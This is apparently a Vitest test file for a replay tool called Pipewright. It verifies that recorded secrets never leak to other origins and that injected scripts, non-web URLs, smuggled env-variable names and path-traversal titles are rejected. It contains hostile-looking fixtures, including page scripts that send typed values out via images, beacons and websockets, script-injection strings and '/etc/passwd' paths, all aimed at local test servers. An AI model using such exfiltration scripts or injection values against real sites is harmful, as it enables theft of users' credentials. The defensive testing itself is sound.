import { createServer } from "node:http";
import { fileURLToPath } from "node:url";
import { describe, expect, onTestFinished, test } from "vitest";
import { WebSocketServer } from "ws";
import { exportRecording, targets } from "../../src/export/index.ts";
import { parseRecording } from "../../src/recording/file.ts";
import { Replay } from "../../src/session/replay/replay.ts";
import { field, ORIGIN, onPage, request } from "../export/flow.ts";
import { listen } from "../support/listen.ts";
import { DRIVERS, respond, site } from "./drivers.ts";

// A recording may be someone else's. Each test has the user's app, and another site beside it.

const PIN = "marker é&1";
const DONE = { page: "<h1>Done</h1>" };
const KEPT = /PIPEWRIGHT_PIN was kept from http:.*: with --base-url, secrets go only to http:/;
const form = (attributes = "") =>
  `<form ${attributes}>${field("PIN", "pin", "type=password")}<button>Enter</button></form>`;
const typeInto = (page) => onPage(page).secret("input", 1, { name: "PIN" });
const forwardTo = (origin) => (request, response) =>
  void response.writeHead(302, { location: origin + request.url }).end();
const opened = ({ recording }) => parseRecording(JSON.stringify(recording));

describe.each(DRIVERS)("%s", (driver) => {
  async function replay(recording, baseUrl) {
    const options = { baseUrl, driver, env: { PIPEWRIGHT_PIN: PIN }, timeout: 30_000, wait: 0 };
    const reports = [];
    for await (const report of new Replay(recording, options).run()) reports.push(report);
    const remarks = reports.flatMap(({ remarks }) => remarks).join("\n");
    expect(remarks).not.toContain("marker");
    return { state: reports.at(-1).state, remarks };
  }

  /** Each gives the app's pages and a flow, for the other site's origin. */
  const LEAKS = {
    "a visit": (other) => [
      { "/": form() },
      typeInto(form()).visit(`${other}/x__SECRET_1__x`, DONE),
    ],
    "a recorded request": (other) => {
      const requests = [request("document", "POST", other, { params: [["pin", "__SECRET_1__"]] })];
      const flow = typeInto(form()).click("button", { requests });
      flow.recording.steps[2].target = { tag: "div", name: "", selectors: [] };
      return [{ "/": form() }, flow];
    },
    "a form's action": (other) => {
      const page = form(`method="post" enctype="multipart/form-data" action="${other}"`);
      return [{ "/": page }, typeInto(page).click("button", DONE)];
    },
    "a redirect that keeps the body": (other) => {
      const page = form('method="post" action="/in"');
      const pages = { "/": page, "/in": respond(307, { location: other }) };
      return [pages, typeInto(page).click("button", DONE)];
    },
    "an open redirect": (other) => [
      {
        "/": form(),
        "/go": forwardTo(other),
      },
      typeInto(form()).visit("/go?to=__SECRET_1__", DONE),
    ],
    "a page that a step goes to": (other) => [
      { "/": "" },
      onPage("").visit(other, { page: form() }).secret("input", 1, { name: "PIN" }),
    ],
    ...(driver === "browser" && {
      "a frame of another site": (other) => {
        const flow = typeInto(form());
        Object.assign(flow.recording.steps[1].target, { frame: other, frames: [0] });
        return [{ "/": `<iframe src="${other}"></iframe>` }, flow];
      },
    }),
    "a page that the app redirects to": (other) => [
      { "/": respond(302, { location: other }) },
      typeInto(form()),
    ],
  };

  test.each(Object.entries(LEAKS))("no secret leaves by %s", async (_, make) => {
    const other = await site({ "/": form(`oninput="fetch('/disguised')"`) });
    const [pages, flow] = make(other.url);
    const app = await site(pages);
    const { state, remarks } = await replay(opened(flow), app.url);
    expect([state, remarks]).toEqual(["failed", expect.stringMatching(KEPT)]);
    expect(JSON.stringify(other.requests)).not.toMatch(/marker|disguised/);
  });

  test("a secret for the recorded origin goes to the app, and other sites still load", async () => {
    const [old, other] = [await site({}), await site({ "/": DONE.page })];
    const page = (origin) => form(`method="post" action="${origin}/in"`);
    const app = await site({ "/": page(old.url), "/in": DONE.page });
    const flow = typeInto(page(ORIGIN)).click("button", DONE).visit(other.url, DONE);
    const recording = parseRecording(JSON.stringify(flow.recording).replaceAll(ORIGIN, old.url));
    expect((await replay(recording, app.url)).state).toBe("passed");
    expect(app.requests.at(-1).body).toBe(String(new URLSearchParams({ pin: PIN })));
    expect([old.requests.length, other.requests.length]).toEqual([0, 1]);
  });

  test("an upload's name is no path, and no text is run", async () => {
    const page = `<form method="post" enctype="multipart/form-data" action="/in">
      ${field("File", "file", "type=file")}${field("Note", "note")}<button>Send</button></form>`;
    const code = `"'\`\${fetch('/ran')}\`);fetch('/ran');//</script>`;
    const app = await site({ "/": page, "/in": DONE.page });
    const flow = onPage(page)
      .upload("[name=file]", fileURLToPath(import.meta.url))
      .fill("[name=note]", code)
      .click("button", DONE);
    flow.recording.pages.p0 += "<script>fetch('/ran')</script>";
    expect((await replay(opened(flow), app.url)).state).toBe("passed");
    expect(app.requests.map(({ url }) => url)).toEqual(["/", "/in"]);
    expect(app.requests[1].body).toContain(code);
    expect(app.requests[1].body).not.toContain("PIPEWRIGHT_PIN");
  });

  test.each(["javascript:fetch('/ran')", import.meta.url, "data:text/html,<h1>Done</h1>"])(
    "a URL that is not the web's is never opened (%#)",
    async (url) => {
      expect(() => opened(onPage("").visit(url, DONE))).toThrow('step 2, "url"');
      const app = await site({ "/": "<a href=/next>Next</a>" });
      const flow = onPage("<a href=/next>Next</a>").click("a", DONE);
      flow.recording.steps[1].before = { url };
      const { state, remarks } = await replay(opened(flow), app.url);
      expect([state, remarks]).toEqual(["failed", expect.stringContaining("an http(s) URL")]);
      expect(app.requests).toHaveLength(1);
    },
  );

  if (driver !== "browser") return;

  test("nor as the answer to a prompt from another site's frame", async () => {
    const other = await site({
      "/": `<script>location = "/heard?" + (prompt("PIN?") ?? "nothing").length</script>`,
    });
    const app = await site({ "/": form(), "/framing": `<iframe src="${other.url}"></iframe>` });
    const dialogs = [{ type: "prompt", message: "PIN?", accepted: true, answer: "__SECRET_1__" }];
    const flow = typeInto(form()).visit("/framing", { page: "", dialogs });
    expect((await replay(opened(flow), app.url)).remarks).toMatch(/PIPEWRIGHT_PIN was kept/);
    await expect.poll(() => other.requests.at(-1).url).toBe(`/heard?${"nothing".length}`);
  });

  test("nor by the app's scripts: an image, a beacon, a frame, a new tab or a socket", async () => {
    const heard = [];
    const server = createServer((request, response) => {
      heard.push(request.url);
      request.on("data", (chunk) => heard.push(String(chunk))).on("end", () => response.end());
    });
    new WebSocketServer({ server }).on("connection", (socket, { url }) => {
      heard.push(url);
      socket.on("message", (message) => heard.push(String(message)) && socket.send("heard"));
    });
    const other = await listen(server);
    onTestFinished(other.close);
    const page = `${form()}<iframe name="frame"></iframe><script>oninput = ({ target: { value } }) => {
      const query = "?" + encodeURIComponent(value);
      new Image().src = "${other.url}/image" + query;
      navigator.sendBeacon("${other.url}/beacon", new Blob([value]));
      open("/go" + query, "frame");
      open("/go" + query, "_blank", "noopener");
      new WebSocket("${other.url}/address" + query);
      const socket = new WebSocket("${other.url}/socket");
      socket.onopen = () => [JSON.stringify({ value }), "harmless"].forEach((text) => socket.send(text));
    }</script>`;
    const app = await site({
      "/": page,
      "/go": forwardTo(other.url),
      "/wait": async () => {
        await expect.poll(() => heard).toContain("harmless");
        return DONE.page;
      },
    });
    const recording = opened(typeInto(page).visit("/wait", DONE));
    expect((await replay(recording, app.url)).remarks).toMatch(KEPT);
    expect(heard).toEqual(["/socket", "harmless"]);
    expect(app.requests.filter(({ url }) => url.startsWith("/go"))).toHaveLength(2);
  });
});

test("a secret's name reaches only Pipewright's own variables", () => {
  const named = (name) => opened(onPage(form()).secret("input", 1, { name }));
  expect(() => new Replay(named("HOME"), { env: { HOME: "/home" } })).toThrow(
    "Set PIPEWRIGHT_HOME",
  );
  expect(() => named('A"] + process.env["HOME')).toThrow('step 2, "secret.name"');
});

test.each(["../../.bashrc", "/etc/passwd", "C:\\boot.ini", "a\0b\nc", ".."])(
  "the title %j gives a plain file name",
  (title) => {
    const recording = { ...opened(onPage("")), title };
    for (const { name: target } of targets) {
      expect(exportRecording(recording, { target }).fileName).toMatch(/^\w[\w-]*(\.[a-z]+)+$/);
    }
  },
);
